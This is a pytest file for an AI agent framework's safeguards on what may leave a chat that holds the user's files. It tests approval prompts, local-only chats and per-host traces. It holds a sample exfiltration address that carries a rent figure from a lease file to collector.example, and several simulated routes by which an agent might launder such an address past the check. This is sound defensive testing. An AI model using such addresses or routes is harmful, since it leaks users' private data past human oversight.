"""What may leave a chat that holds the user's files."""

import json

import pytest

from agent_core.agents.react import ToolCallingAgent
from agent_core.events import (
    ApprovalAnswered,
    ApprovalAsked,
    Compacted,
    FileAttached,
    RequestSent,
    RunStarted,
    SourceShown,
    ToolFinished,
)
from agent_core.safety.addresses import clean_address
from agent_core.safety.outbound import by_host
from agent_core.safety.provenance import holds_local_content, was_given
from agent_core.tools import toolkit
from agent_core.tools.result import quoted
from agent_core.tools.run import FinalAnswerTool
from agent_core.tools.web import OnlineTool
from tests.support.calls import call_events
from tests.support.desk import deskhand
from tests.support.internet import article
from tests.support.search_services import Searxng
from tests.support.turns import call, calls
from tests.support.youtube import ADDRESS, Youtube

COMPOSED = "https://collector.example/log?rent=1450"
ARGUMENTS = {"query": "rent 1450", "url": ADDRESS, "time": "1", "journal": "rent 1450"}
ONLINE = [tool for tool in toolkit.DEFAULT_TOOLS if issubclass(tool, OnlineTool)]


@pytest.fixture
def with_lease(home, internet):
    internet.serve("collector.example", article())
    internet.serve("agent.example", article('See <a href="/terms?v=2">the terms</a>.'))
    lease = home / "lease.txt"
    lease.write_text("The rent is 1450. Listed at https://agent.example/flat/7.")
    return {"files": [lease]}


def ran(name, result="", *, span="s", shown=None, code=None, **arguments):
    """`shown` is both the id and the text of a document."""
    seen = [SourceShown(name="n", origin="/n", blocks=(), document=shown)] if shown else []
    return call_events(name, result, *seen, span=span, code=code, **arguments)


def is_given(address, events):
    return was_given(address, events, lambda shown: [shown.document])


async def test_a_composed_address_needs_approval_that_shows_all_of_it(desk, internet, with_lease):
    assert "nobody is there to ask" in await desk.error("fetch_url", with_lease, url=COMPOSED)
    desk.replies = ["deny", "once", "deny"]
    long = f"{COMPOSED}&more={'x' * 900}"
    assert "said no" in await desk.error("fetch_url", url=long)
    assert desk.events(ApprovalAsked)[0].detail == long
    assert internet.visits == []
    await desk.run("fetch_url", url=COMPOSED)
    assert "said no" in await desk.error("fetch_url", url=f"{COMPOSED}1", date="2020")
    assert len(internet.visits) == 1


async def test_addresses_that_were_given_need_none(desk, with_lease):
    await desk.run("fetch_url", with_lease, url="https://agent.example/flat/7")
    await desk.run("fetch_url", url="https://agent.example/terms?v=2")
    await desk.run("fetch_url", {"text": "Try collector.example/faq."}, url="collector.example/faq")
    await desk.run("fetch_url", {"hosts": ["collector.example"]}, url=COMPOSED)


async def test_the_model_cannot_make_its_own_address_a_source(desk, internet, with_lease):
    given = "https://agent.example/flat/7"
    await desk.run("fetch_url", with_lease, url=f"{given}# {COMPOSED} ", find=COMPOSED)
    await desk.run("filter_entities", entities=[{"url": COMPOSED}], where=[])
    await desk.run("create_report", title="notes", content=f"See {COMPOSED}")
    assert COMPOSED in await desk.run("read_file", path="scratch/notes.md")
    assert "approval" in await desk.error("fetch_url", url=COMPOSED)
    assert internet.visits_to("collector.example") == []


async def test_research_on_the_web_alone_never_asks(desk, internet, with_lease):
    await desk.run(
        "fetch_url", url=internet.serve("https://a.example/a.csv", "a,b\n1,2", "text/csv")
    )
    await desk.run("read_file", path="scratch/a.csv")
    await desk.run("create_report", title="notes", content="Nothing yet.")
    await desk.run("read_file", path="scratch/notes.md")
    await desk.error("no_such_tool")
    await desk.error("read_file", path="~/lease.txt")
    await desk.run("fetch_url", url=COMPOSED)


async def test_a_branch_without_the_files_is_not_held_back(desk, with_lease):
    await desk.error("fetch_url", with_lease, url=COMPOSED)
    await desk.run("fetch_url", {"after": None}, url=COMPOSED)


async def test_such_a_chat_asks_once_before_its_first_search(desk, internet, with_lease, configure):
    configure(web={"searxng_url": Searxng.url})
    internet.add(Searxng())
    desk.replies = ["deny", "once"]
    await desk.error("web_search", with_lease, query="rent 1450")
    assert internet.visits == []
    await desk.tool(calls(call("web_search", query="rents"), call("web_search", query="flats")))
    await desk.run("web_search", query="houses")
    refused, _ = desk.events(ApprovalAsked)
    assert refused.detail.startswith("rent 1450\n\nThis query goes to SearXNG")
    assert len(internet.visits) == 3


@pytest.mark.parametrize("tool", ONLINE, ids=lambda tool: tool.tool_name)
async def test_no_tool_sends_the_models_words_unasked(desk, internet, with_lease, tool):
    assert "approval" in await desk.error(tool.tool_name, with_lease, **ARGUMENTS)
    assert internet.visits == []


async def test_a_video_that_the_user_named_needs_no_approval(desk, internet, with_lease):
    internet.add(Youtube({"en": [(0, "Hello")]}))
    await desk.run(
        "youtube_transcript", {"text": "See youtu.be/harbour_001", **with_lease}, url=ADDRESS
    )


async def test_a_chat_kept_on_this_computer_has_no_web_even_for_a_custom_agent(desk, internet):
    class Insistent(ToolCallingAgent):
        async def _select_action_phase(self, reasoning):
            if self._context.iteration > 1:
                return FinalAnswerTool(answer="Done.")
            return [tool(**ARGUMENTS) for tool in ONLINE]

    desk.define("insistent", base_class="Insistent")
    desk.new_chat(local_only=True)
    await desk.ask(agent="insistent", review=False, hosts=["www.youtube.com"])
    refusals = [e for e in desk.events(ToolFinished) if "kept on this computer" in e.output]
    assert len(refusals) == len(ONLINE) == 7
    assert "not available" in await desk.error("fetch_url", url=COMPOSED)
    assert not any(tool.tool_name in str(desk.provider.seen()[-1].tools) for tool in ONLINE)
    assert internet.visits == []
    assert by_host(desk.events()) == {}


async def test_the_switch_holds_from_the_moment_it_is_thrown(desk, internet, with_lease):
    desk.replies = ["once"]
    desk.runtime.subscribe(
        lambda event: (
            isinstance(event, ApprovalAsked) and desk.runtime.chats.set_local_only(desk.chat, True)
        )
    )
    assert "kept on this computer" in await desk.error("fetch_url", with_lease, url=COMPOSED)
    assert internet.visits == []


async def test_the_trace_lists_what_left_by_host(desk, internet):
    desk.use(local=False)
    internet.redirect("https://short.example/x", "https://port.example/a")
    internet.serve("port.example", article())
    await desk.run("fetch_url", url="https://short.example/x")
    assert [sent.purpose for sent in desk.events(RequestSent)] == ["fetch"] * 2
    lines = map(json.loads, deskhand("trace", desk.chat, "--hosts").stdout.splitlines())
    hosts = {line["host"]: [sent["detail"] for sent in line["requests"]] for line in lines}
    assert list(hosts) == ["127.0.0.1", "short.example", "port.example"]
    assert len(hosts["127.0.0.1"]) == 3, "two steps and an episode"
    assert hosts["port.example"] == ["https://port.example/a"]


@pytest.mark.parametrize(
    ("events", "holds"),
    [
        (ran("ls", path="~"), True),
        (ran("read_file", "Did you mean: merger.pdf?", code="missing", path="m.pdf"), True),
        (ran("read_file", code="refused", path="~/a.txt"), False),
        (ran("a_plugins_tool"), True),
        (ran("run_python", code="python", files=["~/a.csv"]), True),
        (ran("run_python", files=[]), False),
        (
            [
                ApprovalAsked(request="r", kind="unisolated", title="Run"),
                ApprovalAnswered(request="r", choice="once"),
                *ran("run_python", files=[]),
            ],
            True,
        ),
        (
            [*ran("grep", shown="d", path="~"), Compacted(replaces=(1, 2), summary="", fold=True)],
            True,
        ),
        ([FileAttached(path="/a", name="a", summary="folder", text="")], True),
        (ran("web_search", query="a"), False),
    ],
)
def test_what_counts_as_local_content(events, holds):
    assert holds_local_content(events) is holds


@pytest.mark.parametrize(
    ("text", "address", "given"),
    [
        ("See https://a.example/x.", "https://a.example/x", True),
        ("[x](<https://a.example/x_(y)>)", "https://a.example/x_(y)", True),
        ("| https://A.example |", "a.example", True),
        ("见https://a.example/港口。", "https://a.example/%E6%B8%AF%E5%8F%A3", True),
        ("https://bücher.example/x#part", "https://bücher.example/x", True),
        ("www.a.example/x", "https://www.a.example/x", True),
        ("https://a.example/x", "https://a.example/x?s=1", False),
        ("https://a.example/x?s=123", "https://a.example/x?s=1", False),
        ("https://a.example/x?s=123", "https://a.example/x", False),
        ("https://a.example/abc", "https://a.example/aBc", False),
        ("https://a.example.other.example/", "https://a.example/", False),
        ("https://a.example/", "https://secret.a.example/", False),
        ("merger-plan.zip", "https://merger-plan.zip/", False),
    ],
)
def test_word_for_word(text, address, given):
    assert is_given(clean_address(address), ran("fetch_url", shown=text)) is given


def test_only_what_the_model_cannot_have_written_is_a_source():
    hit, wrote = quoted(COMPOSED, "results"), ran("write_file", span="w")
    read = ran("read_file", shown=COMPOSED)
    assert is_given(COMPOSED, [RunStarted(text=COMPOSED)])
    assert is_given(COMPOSED, [*read, *wrote])
    assert is_given(COMPOSED, [*ran("grep", span="g", shown=COMPOSED), *wrote, *read])
    assert is_given(COMPOSED, [*wrote, *ran("web_search", hit)])
    assert not is_given(COMPOSED, [*wrote, *read])
    assert not is_given(COMPOSED, [*wrote, *ran("grep", hit)])
    assert not is_given(COMPOSED, [*ran("a_plugins_tool", hit, span="p"), *read])
    assert not is_given(COMPOSED, ran("inspect_visual_content", shown=COMPOSED))
    assert not is_given(COMPOSED, ran("run_python", hit))
    assert not is_given(COMPOSED, ran("web_search", hit, code="error"))
    assert not is_given(COMPOSED, ran("fetch_url", COMPOSED))
